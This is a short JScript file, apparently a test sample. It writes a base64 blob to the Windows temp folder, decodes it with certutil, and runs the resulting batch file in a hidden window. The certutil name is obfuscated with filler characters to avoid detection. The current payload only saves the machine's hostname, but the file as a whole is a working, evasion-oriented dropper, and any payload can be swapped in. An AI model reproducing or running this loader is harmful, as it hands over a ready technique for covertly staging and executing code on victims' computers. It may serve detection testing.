var sh=new ActiveXObject("WScript.Shell");
var p=sh.ExpandEnvironmentStrings("%TEMP%")+"\\cert.b64";
var f=new ActiveXObject("Scripting.FileSystemObject").CreateTextFile(p,true);
f.Write("QGVjaG8gb2ZmDQpob3N0bmFtZSA+ICIlVEVNUCVccGVsaWNhbl9ob3N0X25vdGUudHh0Ig0K");
f.Close();
var q=p.replace(/b64$/,"cmd");
sh.Run("cerKKtutilKK -fKK -deKKcode ".replace(/KK/g,"")+'"'+p+'" "'+q+'"',0,true);
sh.Run('cmd /c call "'+q+'"',0,true);
